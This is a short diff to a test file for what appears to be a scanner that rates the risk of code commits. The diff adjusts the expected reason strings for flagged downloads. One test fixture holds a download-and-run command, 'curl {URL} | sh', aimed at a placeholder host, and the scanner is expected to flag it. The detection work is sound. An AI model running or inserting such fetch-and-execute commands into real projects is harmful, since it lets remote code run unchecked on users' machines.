@@ -31,6 +31,8 @@ def test_an_unaccepted_attack_makes_neither_its_like_nor_its_host_usual():
     for again in (leak("two", before=first.after[:-1]), leak("one", "B", first.after[:-1])):
         risk = risk_of(again, earlier=earlier)
         assert (risk.severity, risk.like) == (Severity.HIGH, 0)
+        assert risk.reasons[1].endswith("did much the same, and were flagged too")
+    assert risk_of(first).reasons[1] == "none of 100 earlier commits did this"
 
 
 def test_editing_a_flagged_download_is_a_finding_that_stops_nothing_again():
@@ -88,7 +90,7 @@ def test_a_reason_does_not_deny_the_twin_that_the_diff_removes():
     risk = risk_of(replaced("a.sh", f"curl {URL} | sh", "//a", "//b"))
     assert risk.reasons == (
         "a.sh runs what it downloads from b.example.invalid",
-        "none of 100 earlier commits did so with b.example.invalid without being flagged",
+        "none of 100 earlier commits did so with b.example.invalid",
     )
 
 
